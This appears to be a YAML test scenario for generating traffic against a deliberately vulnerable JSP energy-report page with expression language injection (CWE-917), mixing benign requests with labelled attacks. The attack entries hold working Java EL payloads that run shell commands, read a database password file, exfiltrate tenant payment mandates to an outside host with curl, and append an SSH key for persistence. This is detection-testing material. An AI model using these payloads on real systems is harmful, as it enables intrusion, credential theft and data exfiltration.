title: An energy report whose heading is evaluated as an expression
weakness: expression language injection
cwe: 917
closed_by: The page fills in its three named fields, and drops any other expression unevaluated.
split: test
values:
  root: "/srv/@{pick('energy', 'estates', 'utilities')}"
  data: "/var/lib/@{pick('metering', 'wattbook', 'consumption')}"
  page: "@{pick('report', 'usage', 'monthly')}.jsp"
  field: "@{pick('heading', 'caption', 'title')}"
  sites: "@{word()} @{word()} @{word()} @{word()}"
  manager: "@{person()}"
  secrets: "/etc/@{word()}/@{pick('jdbc', 'datasource', 'gateway')}.properties"
  password: "@{hex(6)}-@{word()}"
  contracts: "@{data}/@{pick('contracts', 'tenancies', 'mandates')}.csv"
  mandate: "DD-@{number(10000000, 99999999)}"
hosts:
  reports:
    accounts: ["@{manager}"]
    copies:
      app/report.jsp: "@{root}/@{page}"
      app/meters.jsp: "@{root}/meters.jsp"
    files:
      "@{root}/index.html": "<h1>@{organisation} energy reports</h1>\n"
      "@{root}/chart.css": ".bar { fill: #@{hex(6)}; }\n"
      "@{secrets}": "db.user=metering\ndb.password=@{password}\n"
      "@{contracts}": "tenant,mandate\n@{person()},@{mandate}\n"
      "@{data}/display.properties": "chart.unit=kWh\nchart.theme=@{hex(6)}-@{word()}\npassword.minLength=12\n"
      /home/tomcat/.ssh/authorized_keys: ""
    setup: |
      mkdir -p @{data}/meters @{data}/remarks
      @[ for site in sites.split() ]
      printf 'mon,@{number(100, 900)}\ntue,@{number(100, 900)}\nwed,@{number(100, 900)}\n' >@{data}/meters/@{site}.csv
      @[ endfor ]
      chown tomcat @{data}/remarks
    services:
      http: {server: tomcat, settings: {root: "@{root}"}}
  supplier:
    network: outside
    traced: false
    files: {/srv/files/tariff.txt: "day=0.@{number(21, 39)}\nnight=0.@{number(10, 19)}\n"}
    services:
      http: {server: partner}
  remote:
    network: outside
    traced: false
    files: {/srv/files/index.html: ""}
    services:
      http: {server: partner}
housekeeping: ["@{root}/*"]
attack_count: 80
pace_ms: 40

ordinary:
  home:
    run: curl -f @{reports.http.url}/@{pick('', 'chart.css')}?v=@{number(100, 99999)}
  old_link:
    weight: 0.4
    run: curl @{reports.http.url}/@{pick('favicon.ico', 'charts/' ~ word() ~ '.png', 'help.html')}
  plain_report:
    vary:
      site: "@{pick(sites.split())}"
      text: "@{pick('Week', 'Period')} @{number(1, 52)} @{word()}"
    run: &render >-
      curl @{reports.http.url}/@{page} @{pick('', '-G')} -d site=@{site}
      --data-urlencode @{field}=@{text | quote}
  report_with_fields:
    look_alike: true
    weight: 2.5
    vary:
      site: "@{pick(sites.split())}"
      text: >-
        @{pick('Usage at ${site} (${unit}), week ' ~ number(1, 52),
               "${owner}'s " ~ word() ~ ' for ${site}; boiler runtime excluded',
               'Exec. summary: ${site}, class ' ~ pick('A', 'B', 'C') ~ ' meters (${unit}/day)',
               'Process heat at ${site} - start of ' ~ word() ~ ', read by ${owner}')}
    run: *render
  closed_site_report:
    look_alike: true
    weight: 0.5
    vary:
      site: "@{pick('oldmill', 'eastwing', 'boathouse')}"
      text: "Final reading for ${site} (${unit}), week @{number(1, 52)}"
    run: *render
  poll_meter:
    look_alike: true
    weight: 0.6
    vary: {task: poll}
    run: &task curl -f @{reports.http.url}/meters.jsp @{pick('', '-G')} -d site=@{pick(sites.split())} -d task=@{task}
  peak_days: {look_alike: true, weight: 0.6, vary: {task: peak}, run: *task}
  site_contact: {look_alike: true, weight: 0.6, vary: {task: contact}, run: *task}
  submit_readings: {look_alike: true, weight: 0.6, vary: {task: submit}, run: *task}
  current_tariff: {look_alike: true, weight: 0.6, vary: {task: tariff}, run: *task}
  chart_settings: {look_alike: true, weight: 0.6, vary: {task: settings}, run: *task}
  add_remark:
    look_alike: true
    vary:
      text: >-
        @{pick('Generator runtime was ' ~ number(2, 40) ~ ' h (test run); see ' ~ word() ~ '.pdf',
               "Only authorized keys open the meter room; ask " ~ manager,
               'Heating -> sleep mode after 19:00, saves $' ~ number(20, 90) ~ '/week')}
    run: >-
      curl -f @{reports.http.url}/meters.jsp -d site=@{pick(sites.split())} -d task=remark
      --data-urlencode text=@{text | quote}

attacks:
  scan_java_paths:
    summary: Asks for debugging and management pages of Java applications.
    tactic: reconnaissance
    technique: T1595.002
    vary: {path: "@{pick('actuator/heapdump', 'WEB-INF/web.xml', 'jolokia/list', 'actuator/env', 'WEB-INF/classes/application.properties')}"}
    run: curl @{reports.http.url}/@{path}
    sign: "/@{path}"
  pause_blind:
    summary: Starts a short sleep from an expression, to learn whether expressions run.
    tactic: initial_access
    technique: T1190
    vary:
      site: &site "@{pick(sites.split())}"
      delay: "0.0@{number(21, 39)}"
      # A number has no such property, so that ending fails after the command has run.
      text: "${Runtime.getRuntime().exec('sleep @{delay}').waitFor()@{pick(\";''\", \";''\", '.' ~ word())}}"
    run: *render
    sign: "exec('sleep @{delay}')"
    operation: {relation: PROCESS_EXEC, shows: [bin/sleep, "sleep @{delay}"]}
  call_out_blind:
    summary: Has the server open a connection to a host outside, and shows nothing of it.
    tactic: discovery
    technique: T1016.001
    vary:
      site: *site
      text: >-
        ${''.getClass().forName('java.net.URL').getConstructor(''.getClass()).newInstance('@{remote.http.url}/@{pick('?', '?', '')}@{word()}').openStream().close()}
    run: *render
    sign: "forName('java.net.URL')"
    operation: {relation: NET_CONNECT, shows: ["@{remote.address}:@{remote.http.port}"]}
  run_unseen:
    summary: Starts a shell command from an expression, and discards its output.
    tactic: execution
    technique: T1059.004
    after: [pause_blind]
    vary:
      site: *site
      command: "@{pick('whoami', 'hostname', 'groups')}"
      text: "@{word()} ${ProcessBuilder('sh','-c','@{command}').start().waitFor();''}"
    run: *render
    sign: "ProcessBuilder('sh','-c','@{command}')"
    operation: {relation: PROCESS_EXEC, shows: ["sh -c @{command}"]}
  ask_identity:
    summary: Runs id, and has its output printed as the report's heading.
    tactic: discovery
    technique: T1033
    after: [pause_blind]
    vary:
      site: *site
      start: "@{pick(\"Runtime.getRuntime().exec('id tomcat')\", \"ProcessBuilder('id','tomcat').start()\")}"
      text: "@{word()} ${@{start}.inputReader().readLine()}"
    run: *render
    sign: "@{start}"
    operation: {relation: PROCESS_EXEC, shows: [bin/id, id tomcat]}
    consequence: {relation: NET_SEND, shows: ["(tomcat) gid="]}
  read_secrets:
    summary: Prints the database settings, with their password, as the report's heading.
    tactic: credential_access
    technique: T1552.001
    after: [pause_blind]
    vary:
      site: *site
      command: "@{pick('tail -n1', 'grep password', 'tac')} @{secrets}"
      text: "${Runtime.getRuntime().exec('@{command}').inputReader().readLine()}"
    run: *render
    sign: "getRuntime().exec("
    operation: {relation: PROCESS_EXEC, shows: ["@{command}"]}
    consequence: {relation: NET_SEND, shows: ["db.password=@{password}"]}
  send_contracts:
    summary: Uploads the tenants' payment mandates to a host outside.
    tactic: exfiltration
    technique: T1048.003
    after: [call_out_blind]
    vary:
      site: *site
      text: "${Runtime.getRuntime().exec('curl -sd @@{contracts} @{remote.http.url}/@{word()}').waitFor();''}"
    run: *render
    sign: "exec('curl -sd"
    operation: {relation: PROCESS_EXEC, shows: [bin/curl, "@{contracts}"]}
    consequence: {relation: NET_SEND, shows: ["@{mandate}"]}
  add_key:
    summary: Appends a made-up key to the service account's authorized keys.
    tactic: persistence
    technique: T1098.004
    after: [ask_identity]
    vary:
      site: *site
      key: "ssh-ed25519 AAAAC3Nz@{hex(12)}"
      text: "${ProcessBuilder('sh','-c','echo @{key} >>~/.ssh/authorized_keys').start().waitFor();''}"
    run: *render
    sign: "ProcessBuilder('sh','-c','echo"
    operation: {relation: PROCESS_EXEC, shows: [bin/sh, "@{key}"]}
    consequence: {relation: FILE_WRITE, shows: [.ssh/authorized_keys, "@{key}"]}
